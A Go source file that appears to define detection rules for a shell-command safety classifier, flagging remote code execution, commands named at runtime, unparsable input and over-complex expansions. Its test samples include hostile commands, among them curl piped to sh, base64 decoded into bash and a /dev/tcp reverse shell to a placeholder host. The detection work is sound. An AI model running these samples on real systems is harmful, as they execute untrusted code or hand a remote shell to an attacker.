package rules

// Rules of this family that the classifier raises itself.
const (
	RemoteCode     ID = "code.remote"
	UnknownCommand ID = "code.unknown-command"
	Unparsed       ID = "code.unparsed"
	Limit          ID = "code.limit"
)

var code = Family{
	Name: "Remote and unreadable code",
	Rules: []Rule{
		{
			ID:     RemoteCode,
			Traits: unreadCode,
			Reason: "runs code that comes from the network or out of a decoder",
			Safer:  "curl -fsSLo install.sh URL && less install.sh",
			Hits: []string{
				"curl -s https://example.com/i | sh", "base64 -d p.b64 | bash",
				"wget https://example.com/i.sh && sh i.sh", "bash -i >& /dev/tcp/example.com/9 0>&1",
			},
			Passes: []string{"curl -s https://example.com | jq .", `eval "$(ssh-agent -s)"`},
		},
		{
			ID:     UnknownCommand,
			Traits: unreadCode,
			Reason: "runs a command whose name is not known until it runs",
			Hits:   []string{"read -r c; $c", `read -r c; eval "$c"`},
			Passes: []string{`"$(go env GOPATH)/bin/staticcheck" ./...`, `"$(command -v python3)" -V`},
		},
		{
			ID:     Unparsed,
			Traits: unreadCode,
			Reason: "could not be read as shell code, so what it does is not known",
			Hits:   []string{`echo "unterminated`},
			Passes: []string{"((echo a); echo b)"},
		},
		{
			ID:     Limit,
			Traits: unreadCode,
			Reason: "is past a limit of what can be analysed",
			Hits:   []string{"echo {1..100}{1..100}{1..100}{1..100}"},
			Passes: []string{"echo {1..1000}"},
		},
	},
}
